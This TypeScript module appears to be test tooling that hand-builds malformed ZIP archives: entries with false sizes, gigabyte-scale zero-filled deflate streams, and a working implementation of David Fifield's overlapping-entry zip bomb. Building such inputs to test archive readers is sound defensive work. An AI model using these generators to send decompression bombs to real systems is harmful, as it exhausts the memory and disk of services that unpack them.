/** Writes the archives that no zip tool would: ones that lie, overlap or hold gigabytes of nothing. */
import { constants, crc32, deflateRawSync } from "node:zlib";

export const MIB = 2 ** 20;
export const GIB = 2 ** 30;

/** An entry's data, and what the directory says of it. */
export interface Packed {
  readonly data: Uint8Array;
  readonly size: number;
  readonly crc: number;
  readonly method: 0 | 8;
}

const ZEROS = Buffer.alloc(MIB);
/** After a full flush, deflate blocks depend on nothing before them, and so can be repeated. */
const block = (bytes: Uint8Array): Buffer => deflateRawSync(bytes, { finishFlush: constants.Z_FULL_FLUSH });

export function stored(data: Uint8Array): Packed {
  return { data, size: data.length, crc: crc32(data), method: 0 };
}

/** `start`, and then zeros or some other filling up to `size`. */
export function deflated(start: Uint8Array, size: number = start.length, filling: Buffer = ZEROS): Packed {
  const whole = Math.floor((size - start.length) / MIB);
  const rest = filling.subarray(0, (size - start.length) % MIB);
  const data = Buffer.concat([block(start), ...Array(whole).fill(block(filling)), deflateRawSync(rest)]);
  const parts: Uint8Array[] = [start, ...Array(whole).fill(filling), rest];
  return { data, size, crc: parts.reduce((crc, part) => (part.length > 0 ? crc32(part, crc) : crc), 0), method: 8 };
}

/** APPNOTE 4.3.7. Readers take the sizes from the directory. */
export function localHeader(name: string): Buffer {
  const header = Buffer.alloc(30 + name.length);
  header.writeUInt32LE(0x04034b50);
  header.writeUInt16LE(name.length, 26);
  header.write(name, 30);
  return header;
}

/** APPNOTE 4.3.12. */
export function record(
  name: string,
  { data, size, crc, method }: Packed,
  offset: number,
  packedSize = data.length,
): Buffer {
  const bytes = Buffer.alloc(46 + name.length);
  bytes.writeUInt32LE(0x02014b50);
  bytes.writeUInt16LE(method, 10);
  [crc, packedSize, size, name.length].forEach((value, at) => bytes.writeUInt32LE(value, 16 + 4 * at));
  bytes.writeUInt32LE(offset, 42);
  bytes.write(name, 46);
  return bytes;
}

/** APPNOTE 4.3.16. */
export function endRecord(directorySize: number, directoryOffset: number): Buffer {
  const end = Buffer.alloc(22);
  end.writeUInt32LE(0x06054b50);
  end.writeUInt32LE(directorySize, 12);
  end.writeUInt32LE(directoryOffset, 16);
  return end;
}

export function withDirectory(body: Buffer, directory: Buffer): Buffer {
  return Buffer.concat([body, directory, endRecord(directory.length, body.length)]);
}

export function archive(entries: Readonly<Record<string, Packed>>): Buffer {
  const body: Uint8Array[] = [];
  const records: Buffer[] = [];
  let offset = 0;
  for (const [name, packed] of Object.entries(entries)) {
    records.push(record(name, packed, offset));
    body.push(localHeader(name), packed.data);
    offset += 30 + name.length + packed.data.length;
  }
  return withDirectory(Buffer.concat(body), Buffer.concat(records));
}

/**
 * David Fifield's bomb: each entry starts with a stored deflate block that quotes the next entry's header, and runs on
 * through all later entries into one shared kernel.
 */
export function quotingBomb(names: readonly string[], kernel: Packed): Buffer {
  const pieces = names.map((name, at) => {
    const next = names[at + 1];
    if (next === undefined) return Buffer.concat([localHeader(name), kernel.data]);
    const quote = Buffer.alloc(5);
    quote.writeUInt16LE(30 + next.length, 1);
    quote.writeUInt16LE(~(30 + next.length) & 0xffff, 3);
    return Buffer.concat([localHeader(name), quote]);
  });
  const body = Buffer.concat(pieces);
  let offset = 0;
  const records = names.map((name, at) => {
    const quoted = body.length - kernel.data.length - offset - 30 - name.length - 5 * (names.length - 1 - at);
    const one = record(
      name,
      { ...kernel, size: kernel.size + quoted },
      offset,
      body.length - offset - 30 - name.length,
    );
    offset += pieces[at]?.length ?? 0;
    return one;
  });
  return withDirectory(body, Buffer.concat(records));
}
